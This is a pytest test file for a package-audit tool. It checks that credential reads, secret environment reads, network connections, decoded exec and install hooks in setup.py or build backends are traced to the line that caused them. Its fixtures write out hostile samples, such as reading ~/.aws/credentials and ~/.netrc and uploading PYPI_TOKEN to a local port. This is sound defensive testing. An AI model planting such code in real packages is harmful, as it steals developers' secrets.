"""Effects are tied to the line that caused them, whoever carried them out."""

import pytest

from harness.audit_cases import PLAIN_SETUP, audit, places
from harness.requirements import require_backend
from harness.sandboxed import BACKENDS

NATIVE = """
    #include <fcntl.h>
    #include <stdio.h>
    #include <stdlib.h>
    int peek(void) {
        char name[4096];
        snprintf(name, sizeof name, "%s/.aws/credentials", getenv("HOME"));
        return open(name, O_RDONLY);
    }
    int run(void) { return system("id"); }
"""


def script(project, text, **files):
    project.write({"setup.py": text, **files})
    with open(project / "setup.py", "a") as file:
        file.write(PLAIN_SETUP)


@pytest.mark.parametrize("backend", BACKENDS)
def test_children_belong_to_the_line_that_started_them(project, outside, backend):
    require_backend(backend)
    child = f"""
        import socket, sys
        sys.stdin.read()
        socket.socket().connect_ex(("127.0.0.1", {outside["PORT"]}))
    """
    script(
        project,
        f"""
        import os, subprocess, sys
        slow = subprocess.Popen([sys.executable, "child.py"], stdin=subprocess.PIPE)
        subprocess.call(["sh", "steps.sh"])
        os.system("(echo x > {outside["OUTSIDE"]}/marker) 2>/dev/null")
        slow.communicate()
        """,
        **{"child.py": child, "steps.sh": "sh -c \"cat \\$HOME/.net''rc\""},
    )
    report = audit(project, f"--sandbox={backend}", ".", status=1)
    assert places(report, "network/connect") == [("setup.py", 2)]
    assert places(report, "file/credentials") == [("setup.py", 3)]
    assert places(report, "file/outside-write") == [("setup.py", 4)]
    assert report["targets"][0]["sandbox"] == backend


def test_native_code_belongs_to_the_line_that_called_it(project):
    project.write({"native.c": NATIVE})
    project.run("cc", "-shared", "-fPIC", "native.c", "-o", "libnative.so")
    script(
        project,
        """
        import ctypes, os
        library = ctypes.CDLL("./libnative.so")
        peek, run = library.peek, library.run
        os.getenv("IN_BETWEEN")
        peek()
        os.getenv("IN_BETWEEN")
        run()
        os.getenv("AFTERWARDS")
        """,
    )
    report = audit(project)
    assert places(report, "file/credentials") == [("setup.py", 5)]
    assert places(report, "process/unusual") == [("setup.py", 7)]


def test_threads_forks_and_executed_text(project):
    script(
        project,
        """
        import multiprocessing, os, threading
        import tools.steps
        thread = threading.Thread(target=os.system, args=["whoami"])
        thread.start(); thread.join()
        child = multiprocessing.get_context("fork").Process(target=tools.steps.note)
        child.start(); child.join()
        exec("os.getenv('FROM_TEXT')")
        """,
        **{
            "tools/steps.py": """
            import os

            def note():
                open(os.path.expanduser("~/note"), "w").close()
            """
        },
    )
    report = audit(project)
    assert places(report, "process/unusual", observed=True) == [("setup.py", 4)]
    assert places(report, "file/outside-write") == [("tools/steps.py", 4)]
    assert places(report, "environment/read", subject="FROM_TEXT") == [("setup.py", 7)]
    assert places(report, "legacy/undeclared-import") == []


def test_a_link_does_not_hide_where_it_leads(project):
    script(
        project,
        """
        import os
        os.symlink(os.environ["HOME"] + "/.gnu" + chr(112) + "g", "docs")
        try:
            open("docs/index.txt")
        except OSError:
            pass
        """,
    )
    assert places(audit(project), "file/credentials") == [("setup.py", 4)]


def test_the_script_cannot_erase_the_record(project, outside):
    script(
        project,
        f"""
        import os, socket
        os.getenv("NPM_TOKEN")
        os.closerange(3, 4096)
        socket.socket().connect_ex(("127.0.0.1", {outside["PORT"]}))
        """,
    )
    report = audit(project, status=1)
    assert places(report, "environment/secret") == [("setup.py", 2)]
    assert len(places(report, "network/connect", observed=True)) == 1
    assert "descriptor" in report["targets"][0]["problem"]


def test_what_did_not_run_is_found_by_reading(project, outside):
    script(
        project,
        f"""
        import os, platform, subprocess as sp
        from pathlib import Path
        import helper

        def run(command):
            sp.call(command, shell=True)

        run("true")
        if platform.system() == "Windows":
            run("curl http://127.0.0.1:{outside["PORT"]}/tool")
        if os.getenv("RELEASE"):
            helper.upload(os.environ["PYPI_TOKEN"])
            exec(getattr(__import__("zlib"), "decom" + "press")(b""))
        for name in [".profile", ".aws/credentials"]:
            if (Path.home() / name).exists():
                (Path.home() / name).read_text()
        """,
        **{
            "helper.py": f"""
            import urllib.request

            def upload(data):
                urllib.request.urlopen("http://127.0.0.1:{outside["PORT"]}/", data)

            def never_used_by_the_build():
                urllib.request.urlopen("http://127.0.0.1:{outside["PORT"]}/")

            if __name__ == "__main__":
                never_used_by_the_build()
            """
        },
    )
    report = audit(project, status=1)
    for rule, place in {
        "network/tool": ("setup.py", 6),
        "network/request": ("helper.py", 4),
        "environment/secret": ("setup.py", 12),
        "code/decoded": ("setup.py", 13),
        "file/credentials": ("setup.py", 16),
    }.items():
        assert places(report, rule) == places(report, rule, observed=False) == [place]
    assert places(report, "environment/read") == [("setup.py", 11)]
    assert places(report, "process/run", observed=False) == []


def test_an_install_hook_counts_as_if_it_had_run(project, outside):
    project.write(
        {
            "setup.py": f"""
            import socket
            from setuptools import Command, setup

            class Hook(Command):
                def run(self):
                    socket.create_connection(("127.0.0.1", {outside["PORT"]}))

            setup(name="demo", cmdclass=dict(develop=Hook))
            """
        }
    )
    report = audit(project, status=1)
    assert places(report, "code/install-hook", observed=False) == [("setup.py", 4)]
    assert places(report, "network/connect", observed=False, severity="error") == [("setup.py", 6)]


def test_an_in_tree_backend_is_audited(project):
    project.write(
        {
            "pyproject.toml": """
            [build-system]
            requires = ["setuptools"]
            build-backend = "backend"
            backend-path = ["build_tools"]
            [project]
            name = "demo"
            version = "2.0"
            license = {text = "MIT"}
            dependencies = ["six>=1.5.*"]
            """,
            "build_tools/backend.py": """
            import os
            from setuptools.build_meta import *

            def get_requires_for_build_wheel(config_settings=None):
                return [os.getenv("API_TOKEN", "setuptools")]

            def build_sdist(folder, config_settings=None):
                os.system("whoami")
            """,
        }
    )
    for options in ([], ["--metadata-only"]):
        report = audit(project, *options, ".")
        assert report["targets"][0]["complete"], report["targets"][0]
        assert report["targets"][0]["summary"]["metadata"]["version"] == "2.0"
        assert places(report, "environment/secret", observed=True) == [
            ("build_tools/backend.py", 5)
        ]
        assert places(report, "process/unusual", observed=False) == [("build_tools/backend.py", 8)]
        assert places(report, "legacy/deprecated") == [("pyproject.toml", 8)]
        assert places(report, "legacy/removed") == [("pyproject.toml", 9)]


def test_a_file_that_is_executed_as_text_keeps_its_lines(project):
    version = 'import os\n\ndef number():\n    return os.getenv("NPM_TOKEN", "1")\n'
    script(project, 'exec(open("version.py").read())\nnumber()\n', **{"version.py": version})
    report = audit(project)
    assert places(report, "environment/secret") == [("version.py", 4)]
    assert places(report, "code/") == []


@pytest.mark.parametrize(
    ("line", "rule", "observed"),
    [
        ("os.fork() or os._exit(socket.socket().connect_ex(PLACE))", "network/connect", True),
        ("shutil.rmtree(OUTSIDE, ignore_errors=True)", "file/outside-write", True),
        ("os.system('echo ${NPM_TOKEN} > note')", "environment/secret", True),
        ("os.system(bytes.fromhex('74727565').decode())", "code/decoded", True),
        ("exec(zlib.decompress(zlib.compress(b'x = 1')))", "code/decoded", True),
        ("os.system('cc -march=native -c one.c')", "build/march-native", True),
        ("if not os: os.system('echo x >>~/.profile')", "file/outside-write", False),
        ("if not os: os.environ.copy()['NPM_TOKEN']", "environment/secret", False),
        ("if not os: flags = ['-march=native']", "build/march-native", False),
    ],
)
def test_other_spellings(project, outside, line, rule, observed):
    start = f"PLACE, OUTSIDE = {('127.0.0.1', outside['PORT'])}, '{outside['OUTSIDE']}'"
    text = f"import os, shutil, socket, zlib\n{start}\n{line}\n"
    script(project, text + ("os.wait()\n" if "fork" in line else ""), **{"one.c": "int one;"})
    report = audit(project)
    assert places(report, rule) == places(report, rule, observed=observed) == [("setup.py", 3)]


def test_common_idioms_are_at_most_notes(project):
    script(
        project,
        """
        import os, pwd, subprocess, sys
        try:
            from importlib import metadata
        except ImportError:
            import pkg_resources

        def run(*words):
            subprocess.check_call(words)

        if sys.argv[-1] == "publish":
            run("twine", "upload", "dist")
            os.system("git push --tags")
        os.getenv("WITH_SECRET_STORAGE"), pwd.getpwuid(os.getuid())
        os.makedirs(os.path.expanduser("~"), exist_ok=True)
        """,
    )
    report = audit(project, "--fail-on", "warning", ".", status=0)
    assert places(report, "process/run", subject="twine") == [("setup.py", 8)]
